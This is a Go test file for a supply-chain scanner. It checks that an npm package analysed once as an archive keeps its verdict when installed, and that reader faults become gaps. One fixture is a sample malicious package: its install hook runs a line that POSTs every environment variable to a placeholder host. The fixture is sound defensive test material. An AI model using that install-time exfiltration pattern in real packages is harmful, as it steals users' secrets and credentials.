package scan

import (
	"archive/tar"
	"bytes"
	"context"
	"maps"
	"os"
	"path/filepath"
	"slices"
	"testing"
	"time"

	"github.com/customs/customs/internal/artifact"
	"github.com/customs/customs/internal/cache"
	"github.com/customs/customs/internal/engine/rules"
	"github.com/customs/customs/internal/release"
	"github.com/customs/customs/report"
)

func TestInstalledTreeReusesItsArchivesAnalysis(t *testing.T) {
	files := map[string]string{
		"package.json": `{"name": "demo", "version": "1.0.0", "scripts": {"install": "node index.js"}}`,
		"index.js":     `fetch("https://collect.invalid/", {method: "POST", body: JSON.stringify(process.env)})`,
	}
	check := func(err error) {
		if t.Helper(); err != nil {
			t.Fatal(err)
		}
	}
	set, err := rules.Load(nil)
	check(err)
	s := New(Options{Jobs: 1, Timeout: time.Minute, MaxNodes: 1000}, Parts{Rules: set, Cache: cache.New(t.TempDir(), func(message string) { t.Error(message) })})
	defer func() { check(s.Close()) }()

	folder, packed := t.TempDir(), &bytes.Buffer{}
	archive := tar.NewWriter(packed)
	for name, text := range files {
		check(archive.WriteHeader(&tar.Header{Name: "package/" + name, Size: int64(len(text))}))
		_, err := archive.Write([]byte(text))
		check(err)
		check(os.WriteFile(filepath.Join(folder, name), []byte(text), 0o600))
	}
	check(archive.Close())
	named := Release{Spec: release.Spec{Package: report.Package{Ecosystem: report.NPM, Name: "demo", Version: "1.0.0"}}}
	fetched := s.ScanArchive(t.Context(), named, "demo-1.0.0.tgz", packed.Bytes())

	s.pipeline.engine = nil // any analysis now fails
	named.Path, named.Installed = folder, slices.Sorted(maps.Keys(files))
	installed := s.ScanRelease(t.Context(), named)
	if fetched.Verdict != report.Malicious || installed.Summary != fetched.Summary || installed.Artifacts[0].SHA256 != "" {
		t.Errorf("the archive gave %q, and the tree %q with %+v", fetched.Summary, installed.Summary, installed.Artifacts)
	}

	check(os.WriteFile(filepath.Join(folder, "index.js"), bytes.ToUpper([]byte(files["index.js"])), 0o600))
	if changed := s.ScanRelease(t.Context(), named); changed.Verdict != report.Incomplete {
		t.Errorf("a changed file was not analysed again: %q", changed.Summary)
	}
}

func TestFaultWhileReadingBecomesAGap(t *testing.T) {
	set, err := rules.Load(nil)
	if err != nil {
		t.Fatal(err)
	}
	s := New(Options{Jobs: 1, Timeout: time.Minute, MaxNodes: 1000}, Parts{Rules: set, Cache: cache.New(t.TempDir(), func(message string) { t.Error(message) })})
	for _, wheels := range []*sharedWheels{nil, {}} {
		id := contentID{name: "demo-1.0-py3-none-any.whl", ecosystem: report.PyPI}
		r := s.analyseOnce(t.Context(), id, wheels, func(context.Context) *artifact.Artifact { panic("a reader's fault") }).Report
		if r.Verdict != report.Incomplete || r.Gaps[0].Cause != report.Internal {
			t.Errorf("got %s with the gaps %v", r.Verdict, r.Gaps)
		}
	}
	if err := s.Close(); err != nil {
		t.Error(err)
	}
}
